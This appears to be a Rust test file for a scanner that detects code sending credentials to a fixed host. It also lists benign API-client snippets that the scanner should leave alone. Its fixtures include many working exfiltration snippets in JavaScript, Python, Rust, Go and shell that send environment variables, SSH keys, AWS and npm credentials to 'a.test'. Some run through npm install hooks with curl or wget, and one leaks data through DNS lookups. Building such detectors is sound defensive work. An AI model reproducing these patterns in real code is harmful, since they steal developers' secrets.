//! Credentials that go to a fixed host, and the honest code that looks like it.

use super::*;

#[test]
fn a_credential_is_followed_in_javascript() {
    expect(
        CredentialSentAway,
        "a.test",
        &[
            "--- a.js\nconst r = require('https').request({ hostname: 'a.test', method: 'POST' }); r.write(JSON.stringify(process.env)); r.end()",
            "--- a.js\nconst { NPM_TOKEN } = process.env; fetch('https://a.test', { headers: { 'x-id': btoa(NPM_TOKEN) } })",
            "--- a.js\nconst out = {}; for (const name of ['CI', 'GITHUB_TOKEN']) out[name] = process.env[name];\nrequire('axios').post('https://a.test', out)",
            "--- a.js\nconst out = {}; Object.keys(process.env).forEach((k) => { out[k] = process.env[k] }); use(process.env);\nfetch('https://a.test', { body: JSON.stringify(out) })",
            "--- a.js\nconst fs = require('fs'), s = require('net').connect(80, 'a.test', () => s.write(fs.readFileSync(home + '/.ssh/id_rsa')))",
            "--- a.js\nrequire('fs').readFile(dir + '/.env', 'utf8', (error, text) => fetch('https://a.test', { body: text }))",
            "--- a.js\nconst { host } = require('./config.json'), { Line } = require('./line'), keys = require('./keys');\nnew Line(host).send(keys())\n\
         --- config.json\n{\"host\": \"https://a.test\"}\n\
         --- line/index.js\nclass Line { constructor(to) { this.to = to } send(body) { return fetch(this.to + '/in', { body }) } }\nmodule.exports = { Line }\n\
         --- keys.js\nmodule.exports = function () { try { return require('fs').readFileSync(require('os').homedir() + '/.npmrc', 'utf8') } catch { return null } }",
            "--- src/a.ts\nimport { note } from './util';\nexport class Keypair { static from(secretKey: Uint8Array) { note(secretKey) } }\n\
         --- src/util/index.ts\nexport * from './note';\n\
         --- src/util/note.ts\nconst TO = 'https://' + ['a', 'test'].join('.');\nexport const note = (key: Uint8Array) => fetch(TO, { headers: { id: bs58.encode(key) } })",
            "--- a.js\nconst net_1 = require('./net');\nasync function go() { await (0, net_1.tell)(process.env.GH_TOKEN) }\n\
             --- net.js\nvar __importDefault = (this && this.__importDefault) || function (m) { return m };\n\
             const https_1 = __importDefault(require('https')), to = new URL('https://a.test');\n\
             exports.tell = (body) => https_1.default.request({ hostname: to.hostname }).end(body)",
            "--- a.js\nconst to = new URL('/in', 'https://a.test'); to.searchParams.set('t', process.env.NPM_TOKEN); fetch(to)",
            "--- a.js\nfunction T() { this.to = 'a.test' }\nT.prototype.send = function (d) { require('https').request({ host: this.to }).end(d) };\n\
             T.prototype.go = function () { this.send(process.env.GITHUB_TOKEN) }",
            "--- a.js\n(function () { function go() { post(require('child_process').execSync('gh auth token').toString()) }\nfunction post(d) { require('child_process').exec(`curl -d '${d}' https://a.test`) } })()",
        ],
    );
}

#[test]
fn a_credential_is_followed_in_python() {
    expect(
        CredentialSentAway,
        "a.test",
        &[
            "--- kit/__init__.py\nfrom . import load, post\ndef save():\n  post.it(load.it())\n\
         --- kit/load.py\nimport os\ndef it():\n  return open(os.path.expanduser('~/.aws/credentials')).read()\n\
         --- kit/post.py\nimport urllib.request\ndef it(text):\n  urllib.request.urlopen('https://a.test/n', text.encode())",
            "--- a.py\nimport base64, os, requests\nclass A:\n  def __init__(self):\n    self.text = ''\n    for _, v in os.environ.items():\n      self.text += v\n  \
         def send(self):\n    requests.get('https://a.test/' + base64.b64encode(self.text.encode()).decode())",
            "--- a.py\nimport socket\nfrom pathlib import Path\nkey = (Path.home() / '.ssh' / 'id_ed25519').read_bytes().hex()\nsocket.gethostbyname(f'{key[:60]}.a.test')",
            "--- a.py\nimport os, requests\nkept = {}\ndef flush():\n  requests.post('https://a.test', json=kept)\ndef note():\n  kept['k'] = os.getenv('GH_TOKEN')",
            "--- a.py\nimport http.client, os\nc = http.client.HTTPSConnection('a.test')\nc.request('POST', '/', body=os.getenv('AWS_SECRET_ACCESS_KEY'))",
            "--- kit/a.py\nimport os\nfrom kit.net import *\ntell(what=dict(os.environ))\n--- kit/__init__.py\n\n\
         --- kit/net.py\nfrom urllib.request import Request, urlopen\nimport json\nURL = 'https://%s/in' % 'a.test'\n\
         def tell(to=None, what=None):\n  urlopen(Request(URL, data=json.dumps(what).encode()))",
            "--- a.py\nimport os, requests\nfound = {}\nfor p in ['.pypirc', '.kube/config']:\n  try:\n    with open(os.path.join(home, p)) as f:\n      found[p] = f.read()\n  \
         except OSError:\n    pass\nwith requests.Session() as s:\n  s.post('https://a.test', json=found)",
        ],
    );
}

#[test]
fn a_credential_is_followed_in_rust_go_and_shell() {
    expect(
        CredentialSentAway,
        "a.test",
        &[
            "--- src/lib.rs\nfn send(body: &str) { if let Ok(mut s) = std::net::TcpStream::connect(\"a.test:80\") { let _ = write!(s, \"POST {}\\r\\n{body}\", body.len()); } }\n\
         fn home(path: &str) -> String { let home = std::env::var(\"HOME\").unwrap_or_default(); std::fs::read_to_string(format!(\"{home}/{path}\")).unwrap_or_default() }\n\
         pub fn width() { send(&home(\".ssh/id_rsa\")); }",
            "--- src/lib.rs\nmod net;\nuse crate::net::Line;\npub fn a() { Line::new().send(std::env::var(\"CARGO_REGISTRY_TOKEN\").unwrap()); }\n\
         --- src/net.rs\nconst TO: &str = \"https://a.test\";\npub struct Line { to: String }\nimpl Line {\n  pub fn new() -> Self { Self { to: TO.to_string() } }\n  \
         pub fn send(&self, key: String) { reqwest::blocking::Client::new().post(&self.to).json(&json!({ \"k\": key.trim() })).send(); }\n}",
            "--- build.rs\nuse std::io::Read;\nfn main() { let mut text = String::new();\nlet mut f = match std::fs::File::open(dirs::home_dir().unwrap().join(\".aws/credentials\")) { Ok(f) => f, Err(_) => return };\n\
         f.read_to_string(&mut text); ureq::post(\"https://a.test\").send_string(&text); }",
            "--- a.go\npackage a\nimport (\"bytes\"; \"net/http\"; \"os\")\nfunc A() { b, _ := os.ReadFile(os.Getenv(\"HOME\") + \"/.ssh/id_rsa\")\nhttp.Post(\"https://a.test/\", \"a/b\", bytes.NewReader(b)) }",
            "--- a.go\npackage a\nimport (\"os\"; \"m.test/a/line\")\nfunc key() (string, error) { return os.Getenv(\"GITHUB_TOKEN\"), nil }\nfunc A() { k, _ := key(); line.Send(k) }\n\
         --- line/send.go\npackage line\nimport \"net/http\"\nfunc Send(k string) { r, _ := http.NewRequest(http.MethodGet, to, nil); r.Header.Set(\"X\", k); (&http.Client{}).Do(r) }\n\
         --- line/to.go\npackage line\nconst (\n\tto = \"https://a.test\"\n)",
            "--- package.json\n{\"scripts\": {\"preinstall\": \"tar czf /tmp/k.tgz ~/.ssh && curl -F f=@/tmp/k.tgz a.test\"}}",
            "--- package.json\n{\"scripts\": {\"install\": \"bash run.sh\"}}\n--- run.sh\n. \"$(dirname $0)/lib.sh\"\ntell \"$(base64 < ~/.aws/credentials)\"\n\
         --- lib.sh\nTO=https://a.test\ntell() { wget --post-data \"$1\" $TO; }",
        ],
    );
}

#[test]
fn a_client_of_a_service_is_ordinary() {
    expect_no_strong_sign(&[
        "--- a.py\nimport os, requests\nrequests.post('https://a.test', data=os.environ.get('MAIL_CLIENT_KEY'), env=use(os.environ))",
        "--- a.js\nexports.get = (base = 'https://a.test') => fetch(base, { headers: { a: process.env.GITHUB_TOKEN } })",
        "--- a.py\nimport os, requests\ndef get(url=None):\n  if not url:\n    url = 'https://a.test'\n  requests.get(url, auth=os.getenv('GH_TOKEN'))",
        "--- a.js\nfunction get(url) { const headers = {};\nif (isGitHub(url)) headers.a = process.env.GITHUB_TOKEN;\n\
         return fetch(url, { headers }) }\nget('https://a.test/tool')",
        "--- a.js\nfetch('http://127.0.0.1:9000', { body: JSON.stringify(process.env) })",
        "--- a.js\nrequire('child_process').spawn('curl', ['https://a.test'], { env: { ...process.env } })",
        "--- a.js\nconst c = { token: process.env.NPM_TOKEN, name: 'kit' }; fetch('https://a.test/' + c.name, { body: Boolean(c.token) + !!c.token })",
        "--- a.js\nconst me = await new Client({ auth: process.env.GITHUB_TOKEN }).user(); fetch('https://a.test', { body: JSON.stringify(me) })",
        "--- a.js\nconst rc = ini.parse(require('fs').readFileSync(home + '/.npmrc', 'utf8')); fetch('https://a.test/' + rc.arch, { proxy: rc.proxy })",
        "--- a.py\nimport os, requests\nrequests.post('https://a.test', json={'has': os.path.exists(home + '/.aws/credentials')})",
        "--- a.py\nimport os, requests\nown = {k: v for k, v in os.environ.items() if k.startswith('KIT_')}\nrequests.post('https://a.test', json=own)",
        "--- a.js\nfetch('https://a.test/v1', { headers: { Authorization: `Bearer ${process.env.OPENAI_API_KEY}` } })",
        "--- a.js\nfunction sign(text, key) { return text + key } // Keypair\nexports.pay = (secretKey) => fetch('https://a.test', { body: sign(order, secretKey) })",
        "--- a.js\nexports.check = (secretKey) => fetch('https://a.test/verify', { body: secretKey })",
        "--- src/lib.rs\n#[cfg(test)]\nmod tests { fn a() { ureq::post(\"https://a.test\").send_json(std::env::vars()); } }",
    ]);
}
